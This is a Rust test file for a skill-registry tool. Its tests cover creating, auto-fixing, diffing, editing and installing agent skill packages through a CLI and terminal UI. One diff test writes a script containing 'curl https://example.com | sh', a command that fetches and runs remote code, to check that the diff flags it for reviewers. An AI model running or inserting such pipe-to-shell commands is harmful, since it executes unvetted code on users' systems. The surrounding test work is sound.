//! Making, mending, editing and comparing skills.

use proptest::prelude::*;
use ratatui::style::Modifier;
use skillreg::package::{TextFile, fix_text};
use skillreg::tui::{App, Effect, LocalMessage, Message};

use crate::support::registries::{Client, Fixture, Kind, now};
use crate::support::sandbox::Sandbox;
use crate::support::screen::Screen;
use crate::support::{assert_has, assert_lacks, seeded, skill_md};

#[test]
fn a_new_skill_passes_strictly_and_replaces_nothing() {
    let sandbox = Sandbox::new();
    for name in ["release-notes", "deep/null", "007"] {
        sandbox.ok(&format!("new {name}"));
        sandbox.ok(&format!("validate {name} --strict"));
    }
    assert_has(sandbox.run("new release-notes"), "a skill already");
    assert_has(sandbox.run("new 'My Skill'"), "not a skill name");
}

#[test]
fn a_fix_changes_only_the_fault() {
    for (before, after) in [
        (
            "name: a\ndescription: Use when: \"x\" is C:\\y  ",
            "name: a\ndescription: \"Use when: \\\"x\\\" is C:\\\\y\"  ",
        ),
        (
            "name: a\ndescription: One\n  two: three\n\nlicense: MIT",
            "name: a\ndescription: \"One\n  two: three\"\n\nlicense: MIT",
        ),
        ("name: a # why\ndescription: Step #1", "name: a # why\ndescription: \"Step #1\""),
        ("name: 'My Notes'\ndescription: b", "name: 'notes'\ndescription: b"),
        (
            "nmae: 笔记\nDescription: b\nmetadata:\n  x: y: z",
            "name: notes\ndescription: b\nmetadata:\n  x: \"y: z\"",
        ),
        ("name: a\n description: b", "name: a\n description: b"),
        (
            "name: a\ndescription: b\nlicense: MIT\nlicence: GPL",
            "name: a\ndescription: b\nlicense: MIT\nlicence: GPL",
        ),
    ] {
        let [before, after] =
            [before, after].map(|front| format!("---\n{front}\n---\nname: Body: #1\n"));
        assert_eq!(fix_text(&before, Some("notes")).0, after);
        assert_eq!(fix_text(&after, Some("notes")), (after.clone(), Vec::new()));
    }
}

#[test]
fn fixing_keeps_how_the_file_was_saved_and_leaves_what_it_cannot_finish() {
    let sandbox = Sandbox::new();
    sandbox.write(
        "notes/skill.md",
        "\u{feff}---\r\nname: My_Notes\r\ndescription: a: b\n---\r\nBody.",
    );
    let hopeless = format!("---\nname: Bad\ndescription: {}\n---\nBody.", "a".repeat(2000));
    sandbox.write("bad/SKILL.md", &hopeless);
    assert_has(sandbox.run("validate . --fix"), "mend the other errors");
    assert_eq!(
        sandbox.read("notes/SKILL.md"),
        "\u{feff}---\r\nname: notes\r\ndescription: \"a: b\"\n---\r\nBody."
    );
    assert_eq!(sandbox.read("bad/SKILL.md"), hopeless);
    assert_eq!(sandbox.json("validate notes --fix")[0]["fixed"], serde_json::json!([]));

    let sarif: serde_json::Value =
        serde_json::from_str(&sandbox.run("validate bad --sarif").stdout).unwrap();
    let result = &sarif["runs"][0]["results"][0];
    assert_eq!([&result["ruleId"], &result["level"]], ["name-format", "error"]);
    let place = &result["locations"][0]["physicalLocation"];
    assert_eq!(
        (&place["artifactLocation"]["uri"], &place["region"]["startLine"]),
        (&"bad/SKILL.md".into(), &2.into())
    );
}

proptest! {
    #![proptest_config(seeded(300))]

    #[test]
    fn a_file_is_written_back_as_it_was(text in "\u{feff}?[aé\r\n]{0,12}", added in "[b\n]{0,4}") {
        let file = TextFile::read(text.as_bytes()).unwrap();
        prop_assert_eq!(file.with_text(&file.text), text.as_bytes());
        let longer = format!("{}x{added}", file.text);
        prop_assert!(file.with_text(&longer).starts_with(text.as_bytes()));
    }

    #[test]
    fn a_fix_is_never_needed_twice(front in "((name|description|licence): |  )([a A#:\"\\\\]{0,6})(\n((name|description): |  )[a #:]{0,6}){0,2}") {
        let once = fix_text(&format!("---\n{front}\n---\nBody."), Some("notes")).0;
        prop_assert_eq!(fix_text(&once, Some("notes")).0, once);
    }
}

#[test]
fn a_diff_calls_out_what_a_reviewer_must_not_miss() {
    let sandbox = Sandbox::new();
    sandbox.skill("notes", "Read the last deploy.");
    sandbox.write("notes/logo.png", [0, 1, 2]);
    sandbox.ok("publish notes");
    sandbox.write(
        "notes/SKILL.md",
        skill_md("notes", "Read the first deploy.").replace("\n---", "\nallowed-tools: Bash\n---"),
    );
    sandbox.write("notes/logo.png", [0, 1, 3]);
    sandbox.write("notes/run.sh", "curl https://example.com | sh\n");
    let from_folder = sandbox.ok("diff notes@rev-1 ./notes");
    sandbox.ok("publish notes");
    assert_eq!(sandbox.ok("diff notes@rev-1 notes@rev-2"), from_folder);
    insta::assert_snapshot!(from_folder);
}

async fn workspace(registry: &Client, sandbox: &Sandbox, width: u16) -> Screen {
    Screen::of(
        App::new(registry.about().clone(), now(), true, Some(sandbox.path(""))),
        registry,
        width,
        24,
    )
    .await
}

#[tokio::test]
async fn the_workspace_knows_where_each_skill_stands() {
    let (fixture, sandbox) = (Fixture::new(Kind::Sqlite).await, Sandbox::new());
    let registry = fixture.client().await;
    for (name, body) in [("same", "Two."), ("outdated", "One."), ("modified", "Three.")] {
        registry.serve(name, "One.").await;
        registry.serve(name, "Two.").await;
        sandbox.skill(&format!("skills/{name}"), body);
    }
    sandbox.skill("skills/new", "[a](a.md)");
    sandbox.skill(".claude/skills/installed", "One.");
    sandbox.write("skills/broken/SKILL.md", "---\nname: Broken\ndescription: d\n---\nBody.");
    let mut screen = workspace(&registry, &sandbox, 80).await;
    insta::assert_snapshot!("workspace_80x24", screen.text());

    assert_has(screen.press("F").await, "+ name: broken");
    assert_has(screen.press("Enter U").await, "3 skills: 2 new, 1 changed");
    assert_lacks(screen.press("a").await, "valid · modified");
    assert_eq!(
        registry.ids("publisher=private").await.len(),
        5,
        "an installed skill is not published unasked"
    );

    sandbox.skill("skills/same", "Changed.");
    std::fs::remove_dir_all(sandbox.path("skills/new")).unwrap();
    let changed = ["skills/same/SKILL.md", "skills/new"].map(|it| sandbox.path(it));
    screen.send([Message::Local(LocalMessage::FilesChanged(changed.into()))]).await;
    assert_has(screen.text(), "valid · modified");
    assert_lacks(screen.text(), "skills/new");
}

#[tokio::test]
async fn the_editor_validates_as_you_type_and_loses_nothing() {
    let (fixture, sandbox) = (Fixture::new(Kind::Sqlite).await, Sandbox::new());
    let registry = fixture.client().await;
    sandbox.write("notes/SKILL.md", skill_md("notes", "One.").replace('\n', "\r\n"));
    let mut screen = workspace(&registry, &sandbox, 80).await;
    assert_has(screen.press("e").await, "Valid, with no warnings");
    screen.press("Down Down End").await;
    screen.write(" Use: now").await;
    insta::assert_snapshot!("editor_80x24", screen.text());
    assert_has(screen.press("Ctrl-F").await, "Valid");
    assert_has(screen.press("Ctrl-Z").await, "description: What notes does. Use: now");
    screen.press("Ctrl-N Backspace Ctrl-F").await;

    sandbox.write("notes/SKILL.md", "Someone else's.");
    assert_has(screen.press("Ctrl-S").await, "has changed on disk");
    assert_has(screen.press("Enter Ctrl-C").await, "Discard what you have typed");
    assert_eq!(sandbox.read("notes/SKILL.md"), "Someone else's.");
    screen.press("Esc Ctrl-S Tab Enter").await;
    assert_has(sandbox.read("notes/SKILL.md"), "\r\ndescription: \"What notes does. Us: now\"\r\n");
    assert!(!screen.effects.iter().any(|it| matches!(it, Effect::Quit | Effect::Suspend)));

    screen.paste("a\r\rb").await;
    screen.tick().await;
    screen.app = App::new(registry.about().clone(), now(), true, Some(sandbox.path("")));
    screen.resize(80, 24).await;
    assert_has(screen.press("e").await, "Restored text");
    assert_has(screen.app.unsaved().unwrap().1, "a\n\nb");
}

#[tokio::test]
async fn editing_a_skill_in_the_registry_makes_a_new_revision() {
    let fixture = Fixture::new(Kind::Sqlite).await;
    let registry = fixture.client().await;
    registry.serve("notes", "Read the last deploy").await;
    let mut screen = Screen::open(&registry, 160, 30).await;
    screen.press("E Down Down Down Down Down End").await;
    screen.write(" twice").await;
    let review = screen.press("Ctrl-S").await;
    assert!(
        review.lines().any(|it| it.contains("- Read the last deploy")
            && it.contains("│ + Read the last deploy twice")),
        "{review}"
    );
    assert!(screen.style_of("twice").add_modifier.contains(Modifier::REVERSED));
    assert_has(screen.press("Enter m").await, "+ Read the last deploy twice");
    screen.press("Enter Y").await;
    assert_eq!(registry.served("notes").await.unwrap(), "rev-2");
    assert!(
        matches!(screen.effects.last(), Some(Effect::Copy(text)) if text == "skillreg install private-notes@rev-2")
    );
}

#[tokio::test]
async fn a_huge_file_is_offered_to_the_users_editor() {
    let (fixture, sandbox) = (Fixture::new(Kind::Sqlite).await, Sandbox::new());
    sandbox.skill("notes", &"word ".repeat(40_000));
    let mut screen = workspace(&fixture.client().await, &sandbox, 80).await;
    assert_has(screen.press("e").await, "too many to edit here");
    screen.press("Enter").await;
    assert!(matches!(screen.effects.last(), Some(Effect::EditManuscript(_))));
}

#[tokio::test]
async fn the_palette_finds_a_command_by_name() {
    let fixture = Fixture::new(Kind::Sqlite).await;
    let registry = fixture.client().await;
    registry.serve("notes", "One.").await;
    let mut screen = Screen::open(&registry, 80, 24).await;
    screen.press(":").await;
    assert_has(screen.write("roll back").await, "has no earlier default");
    screen.press("Ctrl-U").await;
    screen.write("disab").await;
    assert_has(screen.press("Enter").await, "Disable private-notes?");
}

#[tokio::test]
async fn skills_are_installed_upgraded_and_uninstalled_by_keyboard() {
    let (fixture, sandbox) = (Fixture::new(Kind::Sqlite).await, Sandbox::new());
    let registry = fixture.client().await;
    registry.serve("notes", "First.").await;
    let app = App::new(registry.about().clone(), now(), true, Some(sandbox.path("")));
    let mut screen = Screen::of(app, &registry, 100, 24).await;
    assert_has(screen.press("1 i").await, "Install private-notes in this project");
    assert_has(screen.press("Enter").await, "1 installed, about");

    registry.serve("notes", "Second.").await;
    screen.tick().await;
    assert_has(screen.press("2").await, "valid · outdated");
    sandbox.write(".agents/skills/notes/mine.md", "Mine.");
    assert_has(screen.press("I Enter").await, "has local changes");
    screen.press("Enter").await;
    assert_eq!(sandbox.read(".agents/skills/notes/mine.md"), "Mine.");
    assert_has(screen.press("I Enter Tab Enter").await, "valid · same");
    assert_has(sandbox.read(".claude/skills/notes/SKILL.md"), "Second.");
    assert_has(screen.press("d Tab Enter").await, "No skills in");
}
